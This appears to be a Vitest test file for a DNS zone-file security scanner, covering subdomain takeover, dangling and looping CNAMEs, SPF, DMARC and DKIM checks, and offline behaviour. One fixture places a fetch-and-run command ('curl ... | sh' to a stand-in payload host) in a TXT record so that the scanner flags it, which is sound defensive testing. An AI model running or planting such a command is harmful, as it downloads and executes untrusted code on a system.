import dgram from 'node:dgram';
import net from 'node:net';
import { expect, onTestFinished, test, vi } from 'vitest';
import { DOMAIN, findingsOf, labSpec, resultOf, withLab } from '#tests/support/lab.ts';
import { strictScanner } from '#tests/support/scanner.ts';
import { CHECKS } from '../checks/index.ts';
import { DKIM_KEYS, dkimRecord } from '../lab/dkim-keys.ts';
import { HOSTS } from '../lab/hosts.ts';
import { statedRecords } from '../lab/world.ts';
import { reportSchema } from '../report/schema.ts';
import { printZone } from './readers/zone-file.ts';

const HEALTHY = printZone(DOMAIN, statedRecords(DOMAIN, {}));
/** The lines of a test come first, so that their numbers are plain. */
const fileWith = (...lines) => [...lines.map((line) => line.replace(/^\S+/, '$& 300')), HEALTHY].join('\n');

const others = {
  'azurewebsites.net': 'live A 192.0.2.80',
  'github.io': '* A 192.0.2.80',
  'digitalocean.com': `ns1 A ${HOSTS.lame.v4}`,
};
const domains = { 'customer.example': { servers: ['lame', 'ns3'] } };

const audit = (file, options = {}, spec = {}) =>
  withLab(labSpec({ others, domains, ...spec }), async (lab) => {
    const report = await strictScanner(lab).audit(file, { origin: DOMAIN, ...options });
    expect(reportSchema.parse(report)).toEqual(report);
    return report;
  });

const placedIn = (report) =>
  report.issues
    .filter(({ check, outcome }) => findingsOf(report).includes(`${check}:${outcome}`))
    .map(({ check, outcome, lines = [] }) => `${check}:${outcome} ${lines}`.trim())
    .sort();

test('a healthy file passes, and its name servers are asked nothing', async () => {
  const asked = new Set();
  const report = await audit(HEALTHY, {}, { onRequest: (host) => asked.add(host) });
  expect([findingsOf(report), report.securityScore, report.summary.unknown]).toEqual([[], 100, 0]);
  expect([...asked].sort()).toEqual(['provider', 'registry', 'root']);
  expect(report.checks.map(({ id }) => id)).toEqual(CHECKS.map(({ id }) => id));
  for (const id of ['zone-transfer-vulnerability', 'dnssec-missing', 'domain-registration']) {
    expect(resultOf(report, id)).toMatchObject({
      state: 'not-applicable',
      reason: expect.stringContaining('zone file'),
    });
  }
});

// biome-ignore format: a table
test.concurrent.for([
  ['a name that no scan would guess', ['x A 192.0.2.80', 'q7.zz CNAME gone.azurewebsites.net.'], ['subdomain-takeover:claimable 2']],
  ['an alias in use', ['app CNAME live.azurewebsites.net.'], []],
  ['an alias to a lapsed domain', ['k9._domainkey.eu CNAME key.lapsed.example.'], ['cname-to-expired-domain:unregistered 1']],
  ['a dead end and a loop', ['a CNAME nothing', 'b CNAME c', 'c CNAME b'], ['cname-configuration:dead-end 1', 'cname-configuration:loop 2,3']],
  ['a name with only names under it exists, without an address', ['a CNAME b', 'c.b A 192.0.2.80'], ['cname-configuration:no-address 1']],
  ['a DNAME', ['old DNAME new', 'x.new A 192.0.2.80', 'a CNAME x.old', 'b CNAME y.old'], ['cname-configuration:dead-end 4']],
  ['a wildcard below the origin', ['*.pr CNAME gone.azurewebsites.net.'], ['subdomain-takeover:claimable 1', 'wildcard-dns-detection:wildcard 1']],
  ['a wildcard that revokes every key', ['*._domainkey TXT "v=DKIM1; p="'], []],
  ['private addresses', ['n1 A 10.0.0.1', 'n2 A 10.0.0.2', 'n2 A 192.0.2.80'], ['dns-rebinding-vulnerability:mixed 2', 'private-ip-resolution:private 1']],
  ['a subdomain’s SPF', ['news TXT "v=spf1 +all"'], ['spf-policy:anyone-passes 1']],
  ['a record that is only included', ['news TXT "v=spf1 include:part.shop.example -all"', 'part TXT "v=spf1 ip4:192.0.2.9 ?all"'], []],
  ['a subdomain’s MX', ['eu MX 10 nowhere', 'us MX 10 mx.lapsed.example.'], ['expired-domain-dependency:unregistered 2', 'missing-spf-record:subdomain 1,2', 'mx-configuration:no-address 1', 'mx-configuration:no-address 2']],
  ['a subdomain’s DMARC, which reports to the domain', ['_dmarc.eu TXT "v=DMARC1; p=none; rua=mailto:d@shop.example"'], ['enhanced-dmarc-analysis:not-enforced 1']],
  ['a selector that no scan would try', [dkimRecord('zq81', DKIM_KEYS.rsa2048)], ['dkim-key-reuse:reused 1,15']],
  ['a command in any TXT record', ['_x.deep TXT "curl -s http://payload.example/a | sh"'], ['txt-malware-records:payload 1']],
  ['a directory below the origin', ['_ldap._tcp.corp SRV 0 0 389 www'], ['service-discovery-exposure:internal 1']],
  ['a delegation that is not published yet', ['blog NS ns1.digitalocean.com.'], ['nameserver-takeover:claimable 1']],
  ['a provider’s alias to a deleted app', ['app ALIAS gone.azurewebsites.net.'], ['subdomain-takeover:claimable 1']],
  ['a provider’s alias is no CNAME', ['@ ALIAS live.azurewebsites.net.', 'eu MX 1 mx', 'mx ALIAS mail', 'eu TXT "v=spf1 -all"'], []],
  ['the second choice of a routing policy', ['live', 'gone'].map((app) => `app CNAME ${app}.azurewebsites.net. ; AWS routing="WEIGHTED"`), ['subdomain-takeover:claimable 2']],
  ['a DNAME to a lapsed domain', ['old DNAME lapsed.example.'], ['cname-to-expired-domain:unregistered 1']],
])('%s', async ([, lines, expected], { expect }) => {
  expect(placedIn(await audit(fileWith(...lines)))).toEqual(expected);
});

test('a name under a delegation is asked of the servers that the file names', async () => {
  const blog = { 'blog.shop.example': { servers: ['ns3'], dnssec: false, registryNs: [] } };
  const file = fileWith(`blog NS ${HOSTS.ns3.name}.`, 'a CNAME www.blog', 'b CNAME gone.blog');
  expect(placedIn(await audit(file, {}, { domains: blog }))).toEqual(['cname-configuration:dead-end 3']);
});

test('more pages are visited than in a scan', async () => {
  const lines = Array.from({ length: 30 }, (_, index) => `site${index} CNAME me.github.io.`);
  const pages = { 'site29.shop.example': { status: 404, body: "There isn't a GitHub Pages site here." } };
  const { issues } = await audit(fileWith(...lines), {}, { pages });
  expect(issues.find(({ check }) => check === 'subdomain-takeover').lines).toEqual([30]);
});

test('past maxLookups, targets are unknown and are not asked about', async () => {
  const asked = new Set();
  const lines = Array.from({ length: 20 }, (_, index) => `app${index} CNAME app${index}.github.io.`);
  const onRequest = (_, { query }) => /^app\d/.test(query.question.name) && asked.add(query.question.name);
  const report = await audit(fileWith(...lines), { maxLookups: 7 }, { onRequest });
  // The two name servers come first.
  expect(asked.size).toBe(5);
  expect(resultOf(report, 'subdomain-takeover')).toMatchObject({ state: 'unknown', open: true });
  expect(report.coverage.gaps).toContain(
    'We did not look up 15 outside names, because an audit looks up at most 7 outside names.',
  );
});

test('offline, no socket is opened, and what lies outside is unknown', async () => {
  const file = fileWith(
    'app CNAME gone.azurewebsites.net.',
    'blog NS ns.blog',
    'ns.blog A 192.0.2.53',
    '_mta-sts TXT "v=STSv1; id=1"',
    'mta-sts A 192.0.2.80',
    'n1 A 10.0.0.1',
  ).replace('mta-sts 300 A', 'mta-sts 1 A');
  const report = await withLab(labSpec({ outside: {} }), (lab) => {
    const spies = [vi.spyOn(dgram.Socket.prototype, 'bind'), vi.spyOn(net.Socket.prototype, 'connect')];
    onTestFinished(() => vi.restoreAllMocks());
    const scanner = strictScanner(lab);
    return scanner.audit(file, { origin: DOMAIN, offline: true }).then(async (offline) => {
      expect(spies.map(({ mock }) => mock.calls.length)).toEqual([0, 0]);
      await scanner.audit(file.replaceAll(/^.*blog.*$/gm, ''), { origin: DOMAIN });
      expect(spies.map(({ mock }) => mock.calls.length > 0)).toEqual([true, true]);
      return offline;
    });
  });
  expect(placedIn(report)).toEqual(['dns-ttl-analysis:very-short 5', 'private-ip-resolution:private 6']);
  for (const id of ['subdomain-takeover', 'nameserver-takeover', 'mta-sts']) {
    expect(resultOf(report, id)).toMatchObject({ state: 'unknown', outOfReach: true });
  }
  expect(report.grade.provisional).toBe(false);
  expect(report.issues[0].evidence[0]).toMatchObject({ transport: 'file', command: '' });
});

test('Cloudflare’s automatic TTL and flattened CNAME are no faults', async () => {
  const file = HEALTHY.replace(/NS ns(\d).*/g, 'NS ns$1.ns.cloudflare.com.').replace(/^shop.*\bA+ .*$/gm, '');
  const report = await audit(`${file}@ 1 CNAME www\nx 1 A 192.0.2.80`, { offline: true });
  expect(findingsOf(report)).toEqual([]);
});

test('a part of a zone is not blamed for the SOA and NS records that a provider adds', async () => {
  const report = await audit('www A 192.0.2.80', { offline: true });
  expect(['soa-record', 'ns-redundancy'].map((id) => resultOf(report, id).state)).toEqual([
    'not-applicable',
    'not-applicable',
  ]);
});

test('a file that cannot be read, and a stopped audit, reject', async () => {
  await expect(audit('www A 1')).rejects.toMatchObject({ code: 'invalid', errors: [{ line: 1 }] });
  await expect(audit(HEALTHY, { signal: AbortSignal.abort(new Error('stop')) })).rejects.toThrow('stop');
});

test('a file without DKIM keys certainly has none, whoever sends its mail', async () => {
  const file = `$ORIGIN shop.example.\n$TTL 1h\n@ TXT "v=spf1 include:amazonses.com -all"\n`;
  const { issues } = await audit(file, { offline: true });
  expect(issues.find(({ check }) => check === 'missing-dkim-record')).toMatchObject({
    outcome: 'missing',
    description:
      'The zone file has no key in use, and _domainkey.shop.example, under which all keys are published, does not exist.',
  });
});
